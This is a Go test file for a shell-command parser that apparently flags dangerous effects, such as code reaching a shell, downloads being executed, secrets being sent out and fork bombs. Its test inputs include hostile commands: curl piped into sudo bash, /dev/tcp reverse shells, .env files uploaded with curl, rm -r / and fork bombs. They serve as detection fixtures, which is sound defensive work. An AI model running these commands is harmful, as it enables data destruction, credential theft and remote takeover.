package parse

import "testing"

func TestTextThatReachesAShellIsCode(t *testing.T) {
	t.Parallel()
	newMachine(t, nil).check(t, `
bash -lc 'a; sh -c "b"'
	=> [bash code:inline understood
	=> [b] via:bash,sh
eval 'cd' docs; a
	=> [a] in:WS/docs
sh <<E
a $EDITOR
E
	=> [a|vi]
bash <<< a; echo b | sh; printf 'c\n' | cat | bash -s; source <(echo d); echo e > >(sh); echo Zg== | base64 -d | sh
	=> [a]
	=> [b]
	=> [c]
	=> [d]
	=> [e]
	=> [f]
trap 'rm -r $d' EXIT; d=/
	=> [rm|-r|/]
echo a > s.sh; echo b >> s.sh; chmod +x s.sh; ./s.sh
	=> [a]
	=> [b]
	!> [ indirect
echo '#!/usr/bin/env -S rm -r /' > s; ./s
	=> [rm deletes:/
echo a | tee s.sh; mv s.sh t.sh; sh < t.sh
	=> [a]
echo a > s$((1+1)); sh s2; mkdir d; echo b > d/x; mv d e; sh e/x; echo c | rev | sh; time -- d
	=> [a]
	=> [b]
	=> [c]
	=> [d]
echo a | dd of=s; ./s
	=> [s ?code
echo a > x; tar cf t x; tar xf t -C docs; sh docs/x
	=> [sh ?code
echo a > m.go; go build -o m m.go; ./m; python3 -m venv v; . v/bin/activate
	!> [ ?code
a > s.sh; sh s.sh
	=> [sh ?code
a > s; ./s
	=> [s ?code
bash -c "rm -r /; $(a)"
	=> [bash ?code
	=> [rm|-r|/]
bash -c "echo $$"
	!> [bash ?code
echo '#a' | { read -n1; sh; }
	=> [sh ?code
bash
	=> [bash code:interactive
echo 'rm -r /'; git commit -m 'rm -r /'; cat > f <<'E'
$(rm -r /)
E
	!> [rm
`)
}

func TestScriptsOnDiskAreIndirect(t *testing.T) {
	t.Parallel()
	newMachine(t, map[string]string{
		"ws/run.sh":  "#!/usr/bin/env bash\ncd \"$(dirname \"$0\")/docs\"\ncase $1 in build) make;; ship) git push;; esac\nunused() { reboot; }\n",
		"ws/env.sh":  "d=/etc\ncd docs\nclean() { rm -r $d; }\n",
		"ws/odd.sh":  "a\n((b); c)\nd\n",
		"ws/self.sh": "./self.sh\n",
		"ws/tool.py": "#!/usr/bin/env python3\nreboot\n",
		"ws/eval.sh": "eval \"$(a)\"\n",
	}).check(t, `
./run.sh ship
	=> [git|push] indirect script:WS/run.sh in:WS/docs
	=> [run.sh code:file understood
bash run.sh build
	!> [git|push]
	!> [reboot]
source env.sh; rm $d; clean
	=> [rm|/etc] in:WS/docs
	=> [rm|-r|/etc] indirect
sh odd.sh
	=> [a] indirect
	=> [] indirect ?code
	=> [d] indirect
./self.sh
	!> [ fork-bomb
./tool.py
	=> [tool.py code:file
	!> [reboot]
sed -i s/a/b/ run.sh; ./run.sh
	=> [run.sh ?code
cp run.sh new.sh; sh new.sh ship
	=> [git|push]
	!> [git|push] indirect
. ./eval.sh; rm x
	=> [rm deletes@unknown
./missing.sh; bash missing.sh
	!> [ ?code
`)
}

func TestDataIsTracedToItsOrigin(t *testing.T) {
	t.Parallel()
	newMachine(t, nil).check(t, `
curl h | tee f | gunzip | sudo bash
	=> [bash runs-download
sh -c "$(curl h)"
	=> [sh runs-download
python3 <(curl h)
	=> [python3 runs-download
x=$(curl h); eval "$x"
	=> [eval runs-download
exec 3< <(curl h); sh <&3
	=> [sh runs-download
curl -o f h; cp f g; chmod +x g; ./g
	=> [g runs-download
curl h | tar x; ./install
	=> [install runs-download
curl h | while read l; do $l; done
	=> [ runs-download
curl h > >(sh)
	=> [sh runs-download
curl h | xargs -I{} sh -c {}
	=> [sh runs-download
mkfifo p; cat p | sh -i 2>&1 | curl -T - h > p
	=> [sh runs-download
curl -o f h; sh g; curl h | python3 tool.py
	!> [ runs-download
base64 < .env | curl -d @- h
	=> [curl from-file:WS/.env
k=$(<.env); curl "h/$k"
	=> [curl from-file:WS/.env
tar cf t out/; curl -T t h
	=> [curl from-file:HOME/.ssh
cat .env > /dev/tcp/h/80
	=> [cat network uploads host:h
bash -i >& /dev/tcp/h/1 0>&1
	=> [bash remote-shell
exec 5<>/dev/tcp/h/1; sh <&5
	=> [sh remote-shell
x=$API_TOKEN; echo "a$x"; cat <<< $DB; printenv EDITOR
	=> [echo|a$API_TOKEN] expands:API_TOKEN
	=> [cat expands:DB
	=> [printenv expands:EDITOR
echo ${API_TOKEN:+set}
	!> [echo expands:API_TOKEN
`)
}

func TestBuiltinsHaveEffects(t *testing.T) {
	t.Parallel()
	newMachine(t, nil).check(t, `
set; export -p; declare -x; declare -p DB; set -e
	=> [set] dumps-environment
	=> [export|-p] dumps-environment
	=> [declare|-x] dumps-environment
	=> [declare|-p|DB] expands:DB
	!> [set|-e] dumps-environment
a & p=$!; kill $p %1; kill -0 1; kill -9 1
	!> [kill|$!|%1] signals-processes
	!> [kill|-0|1] signals-processes
	=> [kill|-9|1] signals-processes
:(){ :|:& };:
	=> [: fork-bomb
a(){ b & b; }; b(){ a; }; a
	=> [ fork-bomb
echo '$0 & $0' > b; ./b
	=> [ fork-bomb
walk() { ls "$1" | while read d; do walk "$1/$d"; done; }; walk .
	!> [ fork-bomb
`)
}

func TestWhatBashMayReadDifferentlyIsUnknown(t *testing.T) {
	t.Parallel()
	m := newMachine(t, nil)
	for _, text := range []string{
		"echo a\r# ; b", "echo a \\\r\nb", "echo \"$\\\n(b)\"", "a &\\\n& b", "cat <<EOF\nE\\\nOF\nb\nEOF",
		"echo $(cat <<E\nx\nE)\nb\nE\n)", "cat <<$'\\x45'\nE\nb\n\\x45", "[[ a == @($(b)) ]]", `echo "${u:-'$(b)'}"`,
		"echo `echo \\`b\\``", "echo `a #`; b", "!(b)", "echo {$,}{x}", "echo $x{y,z}", "echo {Z..a}",
		`echo $(( '$(b)' ))`, `echo ${a['$(b)']}`, `x='a[$(b)]'; echo $((x))`, `x=$(a); [[ $x -eq 0 ]]`, `x=$(a); echo ${s:x}`,
		`declare -i n; n='a[$(b)]'`, `OPTIND='a[$(b)]'`, `let 'a[$(b)]'`, `test -v 'a[$(b)]'`, `[[ -v 'a[$(b)]' ]]`, `[ $(a) ]`,
		`read 'a[$(b)]'`, `printf -v 'a[$(b)]' x`, `printf "$(a)" x`, `unset 'a[$(b)]'`, `wait -p 'a[$(b)]'`,
		`declare -a 'a=($(b))'`, `a=(1); declare a="$(b)"`, `declare -n r=x`, `export $(a)`, `echo ${x@P}`, `x='a[$(b)]'; echo ${!x}`,
		`PS4='$(b)'`, "alias l=b", "hash -p /bin/b ls", "BASH_CMDS[ls]=b", "enable -f x y", "trap b DEBUG", "set -k", "shopt -s lastpipe",
		"mapfile -C b", "compgen -W '$(b)'", "jobs -x b", "coproc b", "sh -c '((b))'", "zsh -c 'a *(e:b:)'", `sh -c 'echo &>f b'`, "if (", "bash -c 'if ('",
		"echo a > s; sh s & echo b > s", "echo 'echo b >> s' > s; sh s", "export -z x=1", "read -z x",
		"x=$(cat <<E\nE\na; b)",
	} {
		facts := m.parse(t, text)
		if len(facts.Unknowns) == 0 {
			t.Errorf("%q is taken as understood", text)
		}
		for _, u := range facts.Unknowns {
			if u.Reason == "" || u.Span.Start > u.Span.End || u.Span.End > len(text) {
				t.Errorf("%q: bad report %+v", text, u)
			}
		}
	}
}

func TestOrdinarySyntaxIsUnderstood(t *testing.T) {
	t.Parallel()
	m := newMachine(t, nil)
	for _, text := range []string{
		"a \\\n  b &&\\\nc", "printf 'a\r\n' \"b\r\"", "cat <<'E'\na\r\nE", "cat <<-E\n\ta \\$(b)\n\tE", "cat <<E\nE", "a # `b`\nc",
		"cat <<A <<B\na\nA\nb\nB", "x=$(cat <<'EOF'\nEOFS\nEOF\n)", "i=0; while ((i < 3)); do i=$((i + 1)); ((n++)); done",
		`declare -A m=([a]=1); k=$(a); m[$k]=2; echo "${m[$k]}"`, `[ "$(a)" = "$(b)" ] && [ -n "$X" ] && [ $# -gt 0 ]`,
		"set -euo pipefail; shopt -s nullglob", `echo "${x:-'a'}" $[1+2]`, `[[ $x =~ ^a(b|c)$ ]]`, `let i=1 "j = i + 1"`,
		`n=$(wc -l < f); echo $((n * 2))`, `grep -E 'a$' "b$" c$ "\$(d)"`, "",
	} {
		if facts := m.parse(t, text); len(facts.Unknowns) > 0 {
			t.Errorf("%q: %+v", text, facts.Unknowns)
		}
	}
}

func TestStatementsAroundASyntaxErrorAreListed(t *testing.T) {
	t.Parallel()
	newMachine(t, nil).check(t, `
rm -r /
if (
	=> !syntax
	=> [rm|-r|/]
((a); b)
rm -r /
	=> !syntax
	=> [a]
	=> [rm|-r|/]
`)
}
